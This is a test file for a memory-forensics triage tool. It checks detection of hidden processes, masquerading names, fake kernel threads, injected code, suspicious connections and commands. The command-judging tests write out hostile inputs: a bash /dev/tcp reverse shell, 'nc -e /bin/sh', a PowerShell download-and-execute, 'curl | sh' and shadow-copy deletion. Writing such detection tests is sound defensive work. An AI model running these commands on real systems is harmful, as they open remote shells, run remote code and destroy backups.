import { describe, expect, test } from "bun:test";
import { readFileSync } from "node:fs";
import { join } from "node:path";
import { assess, CHECKS, checksFor } from "../../../runtime/forensics/triage/checks/checks";
import { judgeCommand } from "../../../runtime/forensics/triage/checks/commands";
import { processTree } from "../../../runtime/forensics/triage/checks/process-tree";
import { emptyTables } from "../../../runtime/forensics/triage/checks/rows";
import { root } from "../../support/folders";

const at = (second) => new Date(Date.UTC(2024, 0, 1, 0, 0, second)).toISOString();
const proc = (pid, ppid, name, second = pid, more = {}) => ({ pid, ppid, name, create_time: at(second), ...more });
const named = (name) => CHECKS.find((check) => check.name === name);
const brief = (findings) => findings.map(({ pid, kind, severity }) => `${pid} ${kind} ${severity}`);
const find = (name, os, tables) => brief(named(name).find({ ...emptyTables(os), ...tables }));

const WINDOWS = [
  proc(4, 0, "System"),
  proc(300, 4, "smss.exe"),
  proc(400, 380, "csrss.exe"),
  proc(480, 380, "wininit.exe"),
  proc(490, 470, "csrss.exe"),
  proc(600, 480, "services.exe"),
  proc(620, 480, "lsass.exe"),
  proc(700, 600, "svchost.exe"),
  proc(720, 700, "taskhostw.exe"),
  proc(740, 700, "sihost.exe"),
  proc(900, 880, "explorer.exe"),
  proc(920, 900, "iexplore.exe"),
  proc(940, 900, "cmd.exe"),
];
const tcp = (pid, remote_address, remote_port, more = {}) => {
  const near = { local_address: "10.0.0.5", local_port: 50000 };
  return { pid, protocol: "tcp", ...near, remote_address, remote_port, state: "ESTABLISHED", ...more };
};
const listener = (pid, local_address, local_port) =>
  tcp(pid, "0.0.0.0", 0, { local_address, local_port, state: "LISTEN" });
const region = (pid, name, more = {}) => ({ pid, name, start: "0x1000", end: "0x2000", perms: "rwx", ...more });

test("an ordinary Windows machine has no findings", () => {
  const tables = { ...emptyTables("windows"), pslist: WINDOWS, psscan: WINDOWS };
  expect(checksFor("windows").flatMap((check) => check.find(tables))).toEqual([]);
});

describe("hidden processes", () => {
  const hidden = (...extra) => find("hidden_processes", "windows", { pslist: WINDOWS, psscan: [...WINDOWS, ...extra] });

  test("one is reported once, however many copies a scan finds", () => {
    expect(hidden(proc(1000, 900, "x.exe"), proc(1000, 900, "x.exe"))).toEqual(["1000 hidden_process high"]);
  });

  test("one that started after the capture tool did is no alarm", () => {
    const pslist = [...WINDOWS, proc(2000, 900, "DumpIt.exe")];
    const psscan = [...pslist, proc(1000, 900, "x.exe"), proc(2004, 700, "y.exe")];
    expect(find("hidden_processes", "windows", { pslist, psscan })).toEqual([
      "1000 hidden_process high",
      "2004 hidden_process info",
    ]);
  });

  test("an earlier owner of its pid that exited does not excuse it", () => {
    expect(hidden(proc(1000, 900, "x.exe"), proc(1000, 4, "y.exe", 5, { exit_time: at(6) }))).toHaveLength(1);
  });

  test.each([
    ["an exited process", [proc(1000, 900, "x.exe", 1000, { exit_time: at(1001) })]],
    ["a copy from before it exited", [proc(1000, 9, "x.exe"), proc(1000, 9, "x.exe", 1000, { exit_time: at(1001) })]],
    ["a dead Linux task", [{ pid: 1000, name: "x", exited: true }]],
    ["an earlier owner of a listed pid", [proc(940, 900, "old.exe", 901)]],
    ["a process of an earlier boot", [proc(1000, 900, "x.exe", -86_400)]],
    ["noise", [proc(0, 0, "Idle"), proc(1000, 0, "\u0019U"), proc(2 ** 30, 0, "a"), proc(1004, 0, "")]],
  ])("%s is not hidden", (_, extra) => expect(hidden(...extra)).toEqual([]));
});

describe("parents", () => {
  const parents = (...extra) => find("parents", "windows", { pslist: [...WINDOWS, ...extra] });

  test("svchost under explorer, and a shell under Word or a web server", () => {
    expect(parents(proc(1000, 900, "SVCHOST.EXE"))).toEqual(["1000 wrong_parent high"]);
    expect(parents(proc(1000, 900, "WINWORD.EXE"), proc(1004, 1000, "powershell.ex"))).toEqual([
      "1004 suspicious_child high",
    ]);
    const pslist = [proc(50, 1, "php-fpm8.2"), proc(51, 50, "sh")];
    expect(find("parents", "linux", { pslist })).toEqual(["51 suspicious_child medium"]);
  });

  test("a reused pid is not a parent, even within the same second", () => {
    expect(parents(proc(380, 900, "notepad.exe", 5000))).toEqual([]);
    expect(parents(proc(470, 600, "svchost.exe", 490))).toEqual([]);
  });

  test("what Windows itself does: tasks under services, snapshots of a process, and containers", () => {
    expect(parents(proc(1000, 600, "taskhostw.exe"), proc(1004, 620, "lsass.exe", 1004, { threads: 0 }))).toEqual([]);
    expect(parents(proc(1004, 620, "lsass.exe", 1004, { threads: 1 }))).toEqual(["1004 wrong_parent high"]);
    const inSession = (pid, ppid, name) => proc(pid, ppid, name, pid, { session: 3 });
    const container = [inSession(2000, 1990, "wininit.exe"), inSession(2004, 2000, "services.exe")];
    const singletons = (...extra) => find("singletons", "windows", { pslist: [...WINDOWS, ...extra] });
    expect(singletons(...container, inSession(2008, 2000, "lsass.exe"))).toEqual([]);
    expect(singletons(inSession(2008, 900, "lsass.exe"))).toEqual(["2008 duplicate_singleton high"]);
  });

  test("a second lsass is reported unless it has exited", () => {
    const singletons = (more) =>
      find("singletons", "windows", { pslist: [proc(8, 480, "lsass.exe", 999, more), ...WINDOWS] });
    expect(singletons()).toEqual(["8 duplicate_singleton high"]);
    expect(singletons({ exit_time: at(1000) })).toEqual([]);
  });
});

describe("masquerading", () => {
  const alike = (os, names) =>
    names.filter((name) => find("lookalike_names", os, { pslist: [{ pid: 9, name }] }).length);

  test("look-alike names", () => {
    const fakes = ["scvhost.exe", "svch0st.exe", "lsasss.exe", "1sass.exe", "expl0rer.exe", "svchost .exe"];
    expect(alike("windows", [...fakes, "taskhost.exe", "lsm.exe", "sihost.exe", "System", "sms.exe"])).toEqual(fakes);
    expect(alike("linux", ["kthreaddi", "ssh", "sshd", "cron", "getty", "kauditd", "systemd-udevd"])).toEqual([
      "kthreaddi",
    ]);
    expect(alike("mac", ["launchd", "1aunchd", "launchctl", "security"])).toEqual(["1aunchd"]);
  });

  test.each([
    ["svchost.exe", "C:\\WINDOWS\\system32\\svchost.exe", 0],
    ["svchost.exe", "\\Device\\HarddiskVolume3\\Windows\\SysWOW64\\svchost.exe", 0],
    ["smss.exe", "\\SystemRoot\\System32\\smss.exe", 0],
    ["csrss.exe", "\\??\\D:\\Windows\\system32\\csrss.exe", 0],
    ["explorer.exe", "C:\\Windows\\Explorer.EXE", 0],
    ["svchost.exe", undefined, 0],
    ["svchost.exe", "C:\\Windows\\svchost.exe", 1],
    ["svchost.exe", "C:\\Users\\a\\Windows\\System32\\svchost.exe", 1],
    ["lsass.exe", "C:\\Windows\\System32\\Tasks\\lsass.exe", 1],
    ["sshd", "/usr/sbin/sshd", 0],
    ["sshd", "/dev/shm/sshd", 1],
  ])("%s from %s gives %d findings", (name, path, count) => {
    const os = name.endsWith(".exe") ? "windows" : "linux";
    expect(find("program_paths", os, { executables: [{ pid: 9, name, path }] })).toHaveLength(count);
  });

  test("fake kernel threads, but not real ones, helpers or zombies", () => {
    const pslist = [proc(2, 0, "kthreadd"), proc(7, 2, "kworker/0:0"), proc(8, 2, "modprobe"), proc(9, 1, "zombie")];
    pslist.push(proc(20, 1, "kworker/0:1"), proc(21, 1, "x"), proc(22, 1, "["));
    const executables = [8, 21, 22].map((pid) => ({ pid, path: "/bin/x" }));
    const cmdline = Object.entries({ 7: "[kworker/0:0]", 9: "[zombie]", 21: "'[kswapd0]'", 22: "'[' -f x ']'" }).map(
      ([pid, command_line]) => ({ pid: Number(pid), command_line }),
    );
    expect(find("kernel_threads", "linux", { pslist, executables, cmdline })).toEqual([
      "20 fake_kernel_thread high",
      "21 fake_kernel_thread high",
    ]);
  });
});

test.each([
  ["[celeryd: celer", "[celeryd: celery@web01:MainProcess] -active- (worker)", 0],
  ["[celeryd@web01:", "[celeryd@web01:MainProcess]", 0],
  ["[celery beat]", "[celery beat]", 0],
  ["lxc-start", "[lxc monitor] /var/lib/lxc c1", 0],
  ["[TS_MAIN]", "/usr/bin/traffic_server", 0],
  ["(sd-pam)", "(sd-pam)", 0],
  ["php-fpm8.2", "php-fpm: pool www", 0],
  ["gunicorn: worke", "gunicorn: worker [shop]", 0],
  ["postgres", "postgres: 15/main: checkpointer", 0],
  ["sshd", "sshd: alice [priv]", 0],
  ["[kworker/0:1]", "x", 1],
  ["[kworker/u8:2-e", "x", 1],
  ["[kthrotlds]", "x", 1],
  ["sleep", "[kworker/0:9] 90003", 1],
  ["x", "'[kworker/0:9]' 90003", 1],
  ["x", "[scsi_eh_7] -c conf", 1],
  ["x", "[watchdogd]", 1],
  ["scsi_eh_3", "scsi_eh_3", 1],
  ["scsi_id", "scsi_id", 0],
])("a program named %s with the title %s imitates %d kernel threads", (name, command_line, count) => {
  const tables = {
    pslist: [proc(7, 2, "scsi_eh_0"), proc(9, 1, name)],
    executables: [{ pid: 9, path: "/usr/bin/x" }],
    cmdline: [{ pid: 9, command_line }],
  };
  expect(find("kernel_threads", "linux", tables)).toHaveLength(count);
});

test.each([
  ["runc:[2:INIT]", "/memfd:runc_cloned:/proc/self/exe (deleted)", undefined, "low"],
  ["miner", "/memfd:runc_cloned:/proc/self/exe (deleted)", undefined, "high"],
  ["nginx", "/usr/sbin/nginx (deleted)", undefined, "low"],
  ["shop", "/opt/shop/shop (deleted)", true, "low"],
  ["dropped", "/usr/bin/dropped (deleted)", false, "medium"],
])("%s, run from %s with upgraded %p, is %s", (name, path, upgraded, severity) => {
  expect(find("fileless_programs", "linux", { executables: [{ pid: 9, name, path, upgraded }] })).toEqual([
    expect.stringContaining(severity),
  ]);
});

test("programs without a file", () => {
  const executables = ["/a (deleted)", "/memfd:a (deleted)", "/opt/memfd:a", undefined].map((path, pid) => ({
    pid,
    path,
  }));
  expect(find("fileless_programs", "linux", { executables })).toEqual([
    "0 deleted_executable medium",
    "1 memfd_executable high",
  ]);
});

test.each([
  ["medium", region(9, "a"), []],
  [
    "medium",
    region(9, "a"),
    [tcp(9, "127.0.0.1", 80), tcp(8, "203.0.113.1", 80), tcp(9, "203.0.113.1", 80, { state: "CLOSED" })],
  ],
  ["medium", region(9, "a"), [tcp(9, "203.0.113.1", 5432)]],
  ["high", region(9, "a"), [tcp(9, "203.0.113.1", 4444), tcp(9, "203.0.113.1", 443)]],
  ["high", region(9, "notepad.exe"), [tcp(9, "203.0.113.1", 443)]],
  ["low", region(9, "shop", { runtime: "libjvm.so" }), [tcp(9, "203.0.113.1", 5432)]],
  ["high", region(9, "shop", { runtime: "libjvm.so", hex: "7f454c46" }), []],
  ["high", region(9, "a", { perms: "r-xs", path: "/dev/zero (deleted)", hex: "7f454c46" }), []],
  ["low", region(9, "a", { hex: "41ba8000000048b838a186fffe07000048ff209041ba81" }), []],
  ["low", region(9, "a", { hex: "b000eb70b001eb6cb002eb68b003eb64" }), []],
  ["low", region(9, "a", { hex: "0000000000000000b426f31c40130001eeffeeff020000002001120005010000" }), []],
  ["medium", region(9, "a", { hex: "41ba8000000048b838a186fffe07000048ff20904d41524b45522d696e657274" }), []],
  ["medium", region(9, "a", { hex: "9090c3".padEnd(128, "0") }), []],
  ["medium", region(9, "a", { hex: "0".repeat(128) }), []],
  ["high", region(9, "a", { hex: "7f454c46" }), []],
  ["critical", region(9, "a", { hex: "4d5a9000" }), [tcp(9, "203.0.113.1", 443)]],
  ["low", region(9, "chrome.exe"), [tcp(9, "203.0.113.1", 443)]],
  ["high", region(9, "chrome.exe", { hex: "4d5a9000" }), []],
  ["low", region(9, "a", { perms: "r-x", path: "/lib/a.so", hex: "7f454c46" }), []],
])("injected code is %s for %j", (severity, found, netscan) => {
  expect(find("injected_code", "linux", { malfind: [found], netscan })).toEqual([`9 injected_code ${severity}`]);
});

describe("connections", () => {
  const connections = (netscan, more) => find("connections", "windows", { pslist: WINDOWS, netscan, ...more });

  test("loopback, ordinary listeners and ordinary clients are not suspicious", () => {
    const local = ["127.0.0.1", "::1", "::ffff:127.0.0.1", "10.0.0.5"].map((address) => tcp(940, address, 4444));
    const inbound = tcp(700, "203.0.113.1", 443, { local_port: 4444 });
    const listeners = [listener(700, "0.0.0.0", 135), listener(940, "127.0.0.1", 4444)];
    const client = tcp(700, "203.0.113.1", 50050, { local_port: 135 });
    expect(connections([client, ...local, ...listeners, inbound, tcp(920, "203.0.113.1", 443)])).toEqual([]);
  });

  test("a shell, a well-known port, injected code and a hidden owner are", () => {
    const netscan = [940, 940, 700, 1000].map((pid) => tcp(pid, "203.0.113.1", 443));
    netscan.push(tcp(920, "2001:db8::1", 4444), listener(940, "::", 80));
    expect(connections(netscan, { psscan: [proc(1000, 4, "x")], malfind: [region(700, "svchost.exe")] })).toEqual([
      "940 suspicious_connection high",
      "700 suspicious_connection medium",
      "1000 suspicious_connection critical",
      "920 suspicious_connection medium",
      "940 suspicious_listener high",
    ]);
  });
});

test.each([
  ["powershell.exe -nop -enc SQBFAFgAIAAoAE4AZQB3AC0A", "medium"],
  ["powershell IEX (New-Object Net.WebClient).DownloadString('http://example.test/a')", "high"],
  ["vssadmin delete shadows /all", "high"],
  ["bash -c 'bash -i >& /dev/tcp/203.0.113.1/80 0>&1'", "high"],
  ["nc -e /bin/sh 203.0.113.1 80", "high"],
  ["curl -s http://example.test/a | sh", "medium"],
  ["powershell -ExecutionPolicy RemoteSigned -File a.ps1", undefined],
  ["curl http://example.test/a | sha256sum", undefined],
  ["rsync -e ssh a b:", undefined],
  ["nc -z db 5432 && sh -c start.sh", undefined],
  ["vssadmin list shadows", undefined],
  ["net user", undefined],
])("the command %s is %p", (command, severity) => expect(judgeCommand(command)?.severity).toBe(severity));

describe("a source that failed or was cut", () => {
  const whole = { provenance: { engine: "vol3", engine_version: "2", plugin: "p" } };
  const cut = { ...whole, problem: "A page is missing." };
  const netscan = [tcp(700, "203.0.113.1", 443)];
  const tables = { ...emptyTables("windows"), pslist: WINDOWS.slice(0, 2), psscan: WINDOWS, netscan };

  test.each([cut, { problem: "It broke." }])("never makes scanned processes hidden", (pslist) => {
    const readings = { pslist, psscan: whole, netscan: whole, malfind: whole };
    expect(assess(named("hidden_processes"), tables, readings)).toMatchObject({
      findings: [],
      report: { status: "not_run", reason: `pslist: ${pslist.problem}` },
    });
    expect(assess(named("connections"), tables, readings)).toMatchObject({
      findings: [],
      report: { status: "partial" },
    });
  });

  test("keeps what a cut scan did find, as partial", () => {
    const { report, findings } = assess(named("hidden_processes"), tables, { pslist: whole, psscan: cut });
    expect([report.status, findings.length]).toEqual(["partial", WINDOWS.length - 2]);
  });
});

describe("the process tree", () => {
  const shape = (...given) =>
    processTree(...given).map(({ pid, depth, detached }) => [pid, depth, detached ?? ""].join(" ").trim());

  test("holds every process once, through orphans, reused pids and cycles", () => {
    const family = [proc(4, 0, "a"), proc(8, 4, "b"), proc(12, 99, "c"), proc(16, 8, "d", 1), proc(20, 20, "e")];
    const loop = [proc(24, 28, "f", 0), proc(28, 32, "g", 0), proc(32, 28, "h", 0)];
    expect(shape([...family, ...loop], "windows").join(", ")).toBe(
      "4 0, 8 1, 12 0 parent_missing, 16 0 pid_reused, 20 0 cycle, 28 0 cycle, 24 1, 32 1",
    );
    expect(shape(family, "linux", 8)).toEqual(["8 0", "16 1"]);
  });

  test("survives a chain of 50,000", () => {
    const chain = Array.from({ length: 50_000 }, (_, index) => ({ pid: index + 1, ppid: index }));
    expect(processTree(chain, "linux").at(-1).depth).toBe(49_999);
  });
});

test("the manual names every check and kind", () => {
  const read = (path) => readFileSync(join(root, path), "utf8");
  const names = [...CHECKS.map(({ name }) => name), ...Bun.YAML.parse(read("specs/types/finding_kind.yaml")).values];
  expect(names.filter((name) => !read("docs/triage.md").includes(`\`${name}\``))).toEqual([]);
});
